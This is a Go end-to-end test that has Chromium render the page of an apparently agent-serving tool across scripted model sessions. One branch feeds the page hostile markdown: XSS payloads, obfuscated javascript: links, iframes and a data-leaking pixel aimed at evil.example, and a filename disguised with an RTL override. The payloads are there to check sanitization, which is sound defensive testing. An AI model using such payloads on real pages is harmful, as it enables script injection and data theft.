package e2e

import (
	"bufio"
	"context"
	"fmt"
	"os"
	"os/exec"
	"regexp"
	"strings"
	"testing"

	"github.com/google/uuid"

	"github.com/rein/rein/internal/scripted"
)

// hostileMarkdown tries to run a script, to load something, and to pass for something else.
const hostileMarkdown = "# Title\n\n<script>window.pwned = 1</script>\n\n<img src=x onerror=\"window.pwned = 1\"> and <b onmouseover=\"window.pwned = 1\">bold</b>\n\n" +
	"<iframe src=\"https://evil.example/\"></iframe><style>body{display:none}</style>\n\n" +
	"[one](javascript:window.pwned=1) [two](JaVa&#83;cript:window.pwned=1) [three](data:text/html,x) [four](/v1/devices) [five](//evil.example) <vbscript:x>\n\n" +
	"![pixel](https://evil.example/pixel.png?secret=1) [fine](https://example.com/?a=1&amp;b=2 \"x\\\" onclick=\\\"y\") 1 &lt; 2\n\n" +
	"| a | b |\n|---|--:|\n| <svg onload=x> | `</code><i>` |\n\n```\"><script>\nreversed \u202etxt.exe\n```\n\n- [x] done\n"

// TestPeersChromiumUsesThePage has testdata/page/page.test.mjs use the page. Each of its
// scenarios has a session of its own, whose model follows the branch that its first prompt names.
func TestPeersChromiumUsesThePage(t *testing.T) {
	w, node := pageWorld(t)
	w.write("price.txt", "one\ntwo\nthree\n")
	w.write("~/.claude/projects/"+regexp.MustCompile(`[^a-zA-Z0-9]`).ReplaceAllString(w.project, "-")+"/"+sessionID+".jsonl", longTranscript(w.project, 3000))
	servers := fmt.Sprintf(`{"mcpServers":{"forms":{"type":"http","url":%q,"headers":{"X-Key":"right"}}}}`, formServer(t)+"/mcp")
	server := w.prepare(nil, "serve", "--port", "0", "--mcp-config", servers, "--allowedTools", "mcp__forms")
	model, say := server.model, scripted.Say
	until := func(name string) scripted.Part {
		return scripted.Do(func(ctx context.Context) { eventually(ctx, func() bool { return w.exists(name) }) })
	}
	forever := scripted.Do(func(ctx context.Context) { <-ctx.Done() })

	model.Branch("Approve", reply{scripted.Think("Let me see."), bash("touch once; echo made-$((1+1))")}, reply{bash("mkdir kept")}, reply{say("All **done** now.")})
	refused, reason := bash("touch never # \u202e\x1b[2K\u200b"), "Use the other file"
	refusal := model.Branch("Refuse", steps(refused)...)
	model.Branch("Reload", reply{say("Before the reload."), until("reloaded"), say("While offline."), until("back"), say("After it.")}, reply{say("Got the queued one.")})
	model.Branch("Rewind", steps(read("price.txt"), scripted.Call("Edit", "file_path", "price.txt", "old_string", "two", "new_string", "2"))...)
	wide := strings.Repeat("|a", 5000) + "\n" + strings.Repeat("|-", 5000) + strings.Repeat("\nx", 20000)
	model.Branch("Hostile", reply{say(hostileMarkdown), say(strings.Repeat(">", 500) + " deep"), say(strings.Repeat(">", 20000)), say(wide), say("The end.")})
	model.Branch("Pair", steps(bash("touch paired"))...)
	options := []object{{"label": "Red", "description": "Warm"}, {"label": "Blue", "description": "Cool"}}
	choice := scripted.Call("AskUserQuestion", "questions", []object{{"question": "Which colour?", "header": "Colour", "multiSelect": false, "options": options}})
	form := scripted.Call("mcp__forms__greet")
	asking := model.Branch("Ask", steps(scripted.Call("ExitPlanMode"), choice, form)...)
	todos := scripted.Call("TodoWrite", "todos", []object{{"content": "Find the bug", "activeForm": "Finding it", "status": "in_progress"}})
	model.Branch("Delegate", reply{todos}, reply{scripted.Call("Agent", "description", "Scout ahead", "prompt", "Scout", "run_in_background", false)}, reply{say("Alone again."), forever})
	model.Branch("Scout", reply{bash("touch scouted")}, reply{forever})
	picture := model.Branch("Picture", reply{say("A small square.")}, reply{say("Still a square.")})

	out, err := node(server, "testdata/page/page.test.mjs").CombinedOutput()
	if t.Logf("%s", out); err != nil {
		t.Fatalf("%v\nthe server said: %s", err, &server.stderr)
	}
	last := func(b *scripted.Branch) *scripted.Request { return b.Requests()[len(b.Requests())-1] }
	contains(t, last(refusal).Result(refused).Content.Text(), "refused", reason)
	contains(t, last(asking).Result(choice).Content.Text(), "Blue")
	contains(t, last(asking).Result(form).Content.Text(), "accept Ada")
	contains(t, string(last(picture).Raw), `"media_type":"image/png"`)
	same(t, len(model.Faults()), 0)
}

// pageWorld returns a world, and a function that starts a server and prepares a script that uses its page.
func pageWorld(t *testing.T) (*world, func(server *run, script string) *exec.Cmd) {
	modules := os.Getenv("REIN_TEST_PEERS")
	chromium, err := exec.LookPath("chromium")
	if modules == "" || err != nil {
		t.Skip("it needs REIN_TEST_PEERS and chromium")
	}
	w := newWorld(t)
	return w, func(server *run, script string) *exec.Cmd {
		server.cmd.Stdout = nil
		printed := must(server.cmd.StdoutPipe())(t)
		server.start()
		t.Cleanup(func() { _ = server.cmd.Wait() }) // The end of the test has killed it.
		contains(t, must(bufio.NewReader(printed).ReadString('\n'))(t), "serving at")
		link := regexp.MustCompile(`http://\S+`).FindString(w.exec(nil, "serve", "pair").ok().stdout.String())
		node := exec.CommandContext(t.Context(), "node", "--test-reporter=spec", script)
		// The path of Chromium's socket would be too long in the world's own temporary folder.
		node.Env = append(w.environ(""), "TMPDIR="+os.TempDir(), "MODULES="+modules, "CHROMIUM="+chromium, "LINK="+link, "PROJECT="+w.project)
		return node
	}
}

// longTranscript is a conversation of so many messages, each of which says its number.
func longTranscript(folder string, length int) string {
	var lines strings.Builder
	parent := "null"
	for i := range length {
		id, role := uuid.NewString(), [...]string{"user", "assistant"}[i%2]
		fmt.Fprintf(&lines, `{"parentUuid":%s,"type":%q,"uuid":%q,"cwd":%q,"timestamp":"2026-01-02T03:04:05Z","message":{"id":"m%d","role":%[2]q,"content":[{"type":"text","text":"Marathon *step* %[5]d."}]}}`+"\n",
			parent, role, id, folder, i)
		parent = `"` + id + `"`
	}
	return lines.String()
}
